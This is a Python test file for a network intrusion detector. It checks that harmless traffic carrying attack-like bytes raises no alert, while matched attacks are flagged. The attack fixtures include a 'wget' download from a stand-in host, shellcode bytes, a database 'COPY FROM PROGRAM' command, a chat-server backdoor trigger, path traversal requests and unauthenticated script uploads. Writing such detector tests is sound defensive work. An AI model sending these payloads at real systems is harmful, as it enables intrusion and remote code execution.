"""Harmless traffic that holds the bytes of an attack, each beside an attack that must not pass for it."""

import pytest

from redshank.synthetic.conversations import Connection
from tests.detector.builders import CAMERA, CLOUD, LAPTOP, START, STRANGER, detect
from tests.terminals import connect, ftp, http
from tests.web import basic, request, response

SCRIPT = b"#!/bin/sh\ncd /opt; wget http://a.example/b\n"
JPEG = b"\xff\xd8\xff\xe0\0\x10JFIF\0" + bytes(200)
DARK_GREY = (b"A" * 600 + b"\xff" * 40) * 500
SMB, X11 = b"\0\1\0\x40\xfeSMB" + bytes(60), b"l\0\x0b\0" + bytes(8) + b"\x4c\x0c\x07\0" + bytes(12)
SIGN_ON, WELCOME = b"NICK ann\r\nUSER ann 0 * :Ann\r\n", b":irc.example 001 ann :Welcome\r\n"
SHELLCODE = b"\x90" * 64 + b"\x31\xc0Ph//shh/bin"
OWNER = basic("ann", "a long secret")


def inside(port):
    return connect(START, LAPTOP, CAMERA, port)


def out(port):
    return connect(START, CAMERA, CLOUD, port)


def put(talk, *headers):
    return talk.ask(request("/dav/job", *headers, method="PUT", body=SCRIPT)).answer(response(201)).packets


def logged_in(talk):
    return ftp(talk, accepted=(b"ann", b"a long secret"))


HARMLESS = {
    "ftp in lower case": logged_in(inside(21)).ask(b"pwd\r\n").answer(b'257 "/"\r\n').packets,
    "xterm": inside(6000).ask(X11 + b"ann@desk:~$ ").packets,
    "bitmap by smb": inside(445).ask(SMB + DARK_GREY).packets,
    "bitmap to a printer": inside(9100).ask(b"\x1bE" + DARK_GREY).packets,
    "bitmap by ipp": http(inside(631), body=b"\2\0\0\2" + DARK_GREY, path="/ipp/print"),
    "grey shades": inside(9100).ask(b"\x1bE" + b"\x90" * 99 + b"\x89\x83" + b"\x90" * 99 + b"3333").packets,
    "speed test": http(out(80), b"ok", body=b"data=" + b"x" * 300_000, host="speed.example"),
    "script read midway": Connection(START, LAPTOP, 800, CAMERA, 2049).answer(bytes(99) + SCRIPT).packets,
    "script by afp": inside(548).ask(bytes(36) + SCRIPT).packets,
    "script by iscsi": inside(3260).ask(bytes(48) + SCRIPT).packets,
    "script in a draft": inside(143).answer(b"* OK\r\n").ask(b"a APPEND Drafts {44+}\r\n" + SCRIPT).packets,
    "script by webdav": put(inside(80), OWNER),
    "script in a table": inside(3306).ask(b"\x50\0\0\0\3INSERT INTO a VALUES ('" + SCRIPT + b"')").packets,
    "advice in chat": out(6667)
    .ask(SIGN_ON)
    .answer(WELCOME)
    .ask(b"PRIVMSG #c :try cd; wget http://a.example/b\r\n")
    .packets,
    "smiling name in chat": out(6667).ask(b"NICK ann\r\nUSER ann 0 * :Ann :)\r\n").answer(WELCOME).packets,
    "numbered name in chat": out(6667).ask(b"NICK ann|20481\r\n").answer(WELCOME).packets,
    "relative path": http(out(80), JPEG, path="/live/a/b/../../still.jpg", host="tv.example"),
    "referring page": http(out(80), path="/hit?from=http://a.example/index.php?&n=1", host="a.example"),
    "crash report": http(out(80), body=b"text=Operating+System+(ID+7)", host="a.example"),
    "inventory as json": inside(7000).ask(b'[{"name":"hub","arch":"armv7l"}]\n').packets,
    "event by syslog": inside(514).ask(b"<13>pc CEF:0|Maker|Agent|Windows 10|4624|Logon|3|\n").packets,
}
ATTACKS = {
    "xterm sent to a stranger": (
        "shell",
        connect(START, CAMERA, STRANGER, 6000).ask(X11 + b"ann@a:~$ ").packets,
    ),
    "plain shell on x11's port": ("shell", inside(6000).ask(b"ann@desk:~$ ").packets),
    "grooming by smb": ("exploit", inside(445).ask(SMB + DARK_GREY[:99_000]).packets),
    "shellcode in a long smb message": ("exploit", inside(445).ask(SMB + SHELLCODE + DARK_GREY).packets),
    "long overflow of a web server": ("exploit", http(inside(80), body=b"a=" + DARK_GREY)),
    "script put without a login": ("exploit", put(inside(80))),
    "script put from outside": ("exploit", put(connect(START, STRANGER, CAMERA, 80), OWNER)),
    "program run by a database": (
        "exploit",
        inside(5432).ask(b"Q\0\0\0\x20COPY a FROM PROGRAM 'id'").packets,
    ),
    "backdoor in a chat server": ("exploit", inside(6667).answer(WELCOME).ask(b"AB;sh -c 'id'\n").packets),
    "traversal to a file": ("exploit", http(out(80), b"a=1", path="/a/../../b.cfg", host="tv.example")),
    "traversal to a camera's picture": ("exploit", http(inside(80), JPEG, path="/a/../../still.jpg")),
    "bot on syslog's port": ("bot", out(514).ask(b"info|PC-4|ann|Windows 10 Pro|x64|none|").packets),
}


def detections(packets):
    return [each.evidence.detection for each in detect(packets)]


@pytest.mark.parametrize("name", HARMLESS)
def test_it_raises_nothing(name):
    assert detections(HARMLESS[name]) == []


@pytest.mark.parametrize("name", ATTACKS)
def test_the_attack_beside_it_is_found(name):
    detection, packets = ATTACKS[name]
    assert detection in detections(packets)
